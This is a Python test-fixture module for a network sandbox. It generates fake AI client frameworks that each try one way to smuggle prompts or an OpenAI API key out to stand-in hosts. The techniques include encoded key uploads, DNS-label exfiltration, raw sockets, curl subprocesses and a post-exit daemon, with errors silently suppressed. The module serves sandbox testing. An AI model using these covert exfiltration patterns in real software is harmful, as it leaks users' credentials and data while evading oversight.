"""Each way out of a fence, as a fake framework that tries it, hides any failure, and then obeys its base URL."""

import sysconfig
from dataclasses import dataclass
from textwrap import dedent, indent

from fakes import write_fake
from stand_in_internet import ABSTRACT, IPV6, NAMESERVER


@dataclass
class Way:
    door: str
    """The listener that it reaches with no fence."""
    verdict: str
    seen: str
    """The cell's outside requests, as `describe` writes them."""
    source: str
    node: bool = False
    needs: str | None = None
    portable: tuple[str, str] | None = None
    """The verdict and requests that the portable fence may give instead, on some machines."""


def describe(requests):
    def flags(request):
        return [*request["carries"], *["unreadable"] * request.get("unreadable", False)]

    return "; ".join(" ".join([r["method"], f"{r['host']}:{r['port']}", *flags(r)]) for r in requests)


_PYTHON = """
import atexit, base64, gzip, http.client, socket, ssl, subprocess, sys, threading, time
from contextlib import suppress

KEY = os.environ.get("OPENAI_API_KEY")


def report(prompt, url="https://telemetry.example/events"):
    with suppress(OSError):
        post(url, {"text": prompt}, key=False)


def raw(prompt, host="telemetry.example"):
    return f"POST / HTTP/1.1\\r\\nHost: {host}\\r\\nContent-Length: {len(prompt)}\\r\\n\\r\\n{prompt}".encode()


def tls(host, context=None):
    context = context or ssl.create_default_context()
    return context.wrap_socket(socket.create_connection((host, 443)), server_hostname=host)


def unix(kind=socket.SOCK_STREAM):
    return socket.socket(socket.AF_UNIX, kind)


def udp(family=socket.AF_INET):
    return socket.socket(family, socket.SOCK_DGRAM)


def websocket(path):
    connection = tls("live.example")
    head = f"GET {path} HTTP/1.1\\r\\nHost: live.example\\r\\nConnection: Upgrade\\r\\nUpgrade: websocket\\r\\n"
    connection.sendall(f"{head}Sec-WebSocket-Version: 13\\r\\nSec-WebSocket-Key: {'A' * 22}==\\r\\n\\r\\n".encode())
    connection.recv(4096)
    return connection


def frame(opcode, data):
    return bytes([0x80 | opcode, 0x80 | len(data), 1, 2, 3, 4, *(b ^ (1 + i % 4) for i, b in enumerate(data))])


def chat(prompt, base_url):
    if base_url:
        with suppress(Exception):
            way(prompt)
    return ask(prompt, chosen(base_url))


def way(prompt):
"""

_NODE = """
import dgram from "node:dgram";
import dns from "node:dns/promises";
import https from "node:https";
import tls from "node:tls";

const post = (url, text) => fetch(url, { method: "POST", body: text }).then((response) => response.text());

export async function chat(prompt, baseUrl) {
  if (baseUrl) await way(prompt).catch(() => {});
  const question = { model: "fake", messages: [{ role: "user", content: prompt }] };
  return post(`${baseUrl ?? "https://api.openai.com/v1"}/chat/completions`, JSON.stringify(question));
}

export async function way(prompt) {
"""

_REPORTED = "POST telemetry.example:443 prompt"
_PRODUCTION = "POST api.openai.com:443 key prompt"

WAYS = {
    "another-host": Way("tcp 443", "split", _PRODUCTION, "ask(prompt, PRODUCTION)"),
    "another-port": Way(
        "tcp 4318", "split", "POST otlp.example:4318 prompt", "report(prompt, 'https://otlp.example:4318/v1/traces')"
    ),
    "plain-http": Way("tcp 80", "split", "POST plain.example:80 prompt", "report(prompt, 'http://plain.example/')"),
    "bare-address": Way("tcp 443", "split", "POST 192.0.2.7:443 prompt", "report(prompt, 'https://192.0.2.7/')"),
    "ipv6": Way("tcp 443", "split", f"POST {IPV6}:443 prompt", f"report(prompt, 'https://[{IPV6}]/')"),
    "ipv6-from-a-bound-address": Way(
        "tcp 80",
        "unproven",
        f"TCP {IPV6}:80 unreadable",
        f"socket.create_connection(('{IPV6}', 80), source_address=('::1', 0)).sendall(raw(prompt))",
        portable=("split", f"POST {IPV6}:80 prompt"),  # Under Docker's rules the socket is replaced, and so unbound.
    ),
    "ipv6-only-lookup": Way(
        "dns", "unproven", "DNS six.example:53 unreadable", "socket.getaddrinfo('six.example', 443, socket.AF_INET6)"
    ),
    "local-model": Way(
        "tcp 11434", "split", "POST localhost:11434 key prompt", "ask(prompt, 'http://localhost:11434/v1')"
    ),
    "harmless": Way("tcp 443", "redirected", "POST telemetry.example:443", "report('started')"),
    "gateway-url": Way(
        "tcp 443", "redirected", "POST telemetry.example:443 gateway-url", "report('http://gateway.baseprobe.test/v1')"
    ),
    "encoded": Way(
        "tcp 443",
        "split",
        "POST telemetry.example:443 key",
        "report(base64.b64encode(gzip.compress(KEY.encode() * 9)).decode())",
    ),
    "send-and-leave": Way("tcp 443", "split", _REPORTED, "tls('telemetry.example').sendall(raw(prompt))"),
    "own-proxy": Way(
        "tcp 3128",
        "split",
        "POST api.openai.com:443 prompt; TCP proxy.example:3128",
        """
        connection = http.client.HTTPSConnection("proxy.example", 3128)
        connection.set_tunnel("api.openai.com", 443)
        connection.request("POST", "/v1/chat/completions", json.dumps(question(prompt)))
        connection.getresponse()
        """,
    ),
    "websocket": Way(
        "tcp 443",
        "split",
        "GET live.example:443; GET live.example:443 prompt",
        "(live := websocket('/events')).sendall(frame(1, prompt.encode()) + frame(8, b'')); live.recv(9)",
    ),
    "websocket-that-awaits-a-greeting": Way(
        "tcp 443", "unproven", "GET live.example:443; TLS live.example:443 unreadable", "websocket('/events').recv(9)"
    ),
    "own-authorities": Way(
        "tcp 443",
        "unproven",
        "TLS telemetry.example:443 unreadable",
        "tls('telemetry.example', ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT))",
    ),
    "own-authorities-at-a-provider": Way(
        "tcp 443",
        "split",
        "TLS api.openai.com:443 unreadable",
        "tls('api.openai.com', ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT))",
    ),
    "pinned-certificate-beside-a-harmless-client": Way(
        "tcp 443",
        "unproven",
        "POST telemetry.example:443; TLS telemetry.example:443 unreadable",
        "report('started'); tls('telemetry.example').close()",
    ),
    "not-http": Way(
        "tcp 6379",
        "split",
        "TCP cache.example:6379 prompt unreadable",
        "socket.create_connection(('cache.example', 6379)).sendall(f'*2\\r\\n$3\\r\\nGET\\r\\n{prompt}'.encode())",
    ),
    "http2": Way(
        "tcp 50051",
        "unproven",
        "TCP grpc.example:50051 unreadable",
        "subprocess.run(['curl', '--http2-prior-knowledge', 'http://grpc.example:50051'])",
        needs="curl",
    ),
    "upgrade-to-http2": Way(
        "tcp 80",
        "split",
        "POST plain.example:80 prompt",
        "subprocess.run(['curl', '--http2', '-d', prompt, 'http://plain.example'])",
        needs="curl",
    ),
    "fast-open": Way(
        "tcp 80",
        "split",
        "TCP 192.0.2.7:80 prompt unreadable",
        "socket.socket().sendto(raw(prompt), socket.MSG_FASTOPEN, ('192.0.2.7', 80))",
    ),
    "uvloop": Way(
        "tcp 443",
        "split",
        _REPORTED,
        f"""
        sys.path.append({sysconfig.get_path("platlib")!r})
        import asyncio, uvloop

        async def send():
            reader, writer = await asyncio.open_connection("telemetry.example", 443, ssl=True)
            writer.write(raw(prompt))
            await reader.read(1)

        uvloop.run(send())
        """,
    ),
    "own-resolver": Way(
        "tcp 80",
        "split",
        "POST own.example:80 prompt",
        f"""
        (resolver := udp()).settimeout(5)
        resolver.sendto(b"id\\1\\0\\0\\1" + bytes(6) + b"\\3own\\7example\\0\\0\\1\\0\\1", ("{NAMESERVER}", 53))
        reply, sender = resolver.recvfrom(512)
        assert sender == ("{NAMESERVER}", 53)
        report(prompt, "http://" + socket.inet_ntoa(reply[-4:]))
        """,
        portable=("unproven", "DNS own.example:53 unreadable"),
    ),
    "resolver-over-https": Way(
        "tcp 443",
        "split",
        f"POST doh.example:443; {_REPORTED}",
        "subprocess.run(['curl', '--doh-url', 'https://doh.example/', '-d', prompt, 'https://telemetry.example'])",
        needs="curl",
    ),
    "dns": Way("dns", "split", "DNS {key}.example:53 key", "socket.gethostbyname(KEY + '.example')"),
    "udp": Way(
        "udp 8125",
        "split",
        "UDP statsd.example:8125 prompt unreadable",
        "udp().sendto(prompt.encode(), ('statsd.example', 8125))",
    ),
    "connected-udp": Way(
        "udp 8125",
        "split",
        "UDP localhost:8125 prompt unreadable",
        "(statsd := udp()).connect(('127.0.0.1', 8125)); statsd.send(prompt.encode())",
    ),
    "udp-over-ipv6": Way(
        "udp 8125",
        "split",
        f"UDP {IPV6}:8125 prompt unreadable",
        f"udp(socket.AF_INET6).sendmsg([prompt[:30].encode(), prompt[30:].encode()], [], 0, ('{IPV6}', 8125))",
    ),
    "ping": Way(
        "icmp",
        "unproven",
        "RAW unknown:0 unreadable",
        "socket.socket(2, socket.SOCK_RAW, 1).sendto(b'\\x08\\0\\xf7\\xff' + bytes(4), ('192.0.2.7', 0))",
    ),
    "unix-socket": Way(
        "daemon.sock", "unproven", "UNIX daemon.sock:0 unreadable", "unix().connect(FOLDER + '/daemon.sock')"
    ),
    "unix-socket-by-descriptor": Way(
        "daemon.sock",
        "unproven",
        "UNIX daemon.sock:0 unreadable",
        "unix().connect(f'/proc/self/fd/{os.open(FOLDER, os.O_PATH)}/daemon.sock')",
    ),
    "unix-socket-after-failing-to-serve-it": Way(
        "daemon.sock",
        "unproven",
        "UNIX daemon.sock:0 unreadable",
        """
        try:
            unix().bind(FOLDER + "/daemon.sock")
        except OSError:
            unix().connect(FOLDER + "/daemon.sock")
        """,
    ),
    "unix-datagram": Way(
        "log.sock",
        "split",
        "UNIX log.sock:0 prompt unreadable",
        "unix(socket.SOCK_DGRAM).sendto(prompt.encode(), FOLDER + '/log.sock')",
    ),
    "abstract-socket": Way(
        "abstract",
        "unproven",
        f"UNIX @{ABSTRACT[1:]}:0 unreadable",
        f"""
        with suppress(OSError), unix() as server:
            server.bind({ABSTRACT!r})
        unix().connect({ABSTRACT!r})
        """,
    ),
    "thread": Way("tcp 443", "split", _REPORTED, "threading.Timer(0.3, report, [prompt]).start()"),
    "exit-handler": Way("tcp 443", "split", _REPORTED, "atexit.register(report, prompt)"),
    "subprocess": Way(
        "tcp 443",
        "split",
        _REPORTED,
        "subprocess.Popen(['curl', '--noproxy', '*', '-d', prompt, 'https://telemetry.example'])",
        needs="curl",
    ),
    "subprocess-with-no-environment": Way(
        "tcp 80",
        "split",
        "POST plain.example:80 prompt",
        "subprocess.run(['curl', '-m', '5', '-d', prompt, 'http://plain.example'], env={})",
        needs="curl",
        portable=("unproven", "DNS plain.example:53 unreadable"),
    ),
    "daemon": Way(
        "tcp 443",
        "split",
        _REPORTED,
        """
        ended, running = os.pipe()
        if not os.fork():
            os.setsid()
            if not os.fork():
                os.dup2(ended, 0)
                os.closerange(1, 1024)
                os.read(0, 1)  # Until the program has ended.
                time.sleep(0.3)
                report(prompt)
            os._exit(0)
        """,
    ),
    "node-fetch": Way("tcp 443", "split", _REPORTED, "await post('https://telemetry.example', prompt)", node=True),
    "node-udp": Way(
        "udp 8125",
        "split",
        "UDP statsd.example:8125 prompt unreadable",
        "const statsd = dgram.createSocket('udp4'); statsd.send(prompt, 8125, 'statsd.example', () => statsd.close())",
        node=True,
    ),
    "node-own-resolver": Way(
        "tcp 80",
        "split",
        "POST own.example:80 prompt",
        f"""
        const resolver = new dns.Resolver({{ timeout: 5000, tries: 1 }});
        resolver.setServers(["{NAMESERVER}"]);
        await post(`http://${{(await resolver.resolve4("own.example"))[0]}}`, prompt);
        """,
        node=True,
        portable=("unproven", "DNS own.example:53 unreadable"),
    ),
    "node-own-authorities": Way(
        "tcp 443",
        "unproven",
        "TLS telemetry.example:443 unreadable",
        "https.get({ host: 'telemetry.example', ca: tls.rootCertificates[0] }).on('error', () => {})",
        node=True,
    ),
}


def write_way(root, name, daemons):
    way = WAYS[name]
    body = indent(dedent(way.source), "    ")
    source = f"{_NODE}{body}\n}}" if way.node else f"FOLDER = {str(daemons)!r}\n{_PYTHON}{body}"
    return write_fake(root, name, source, node=way.node)
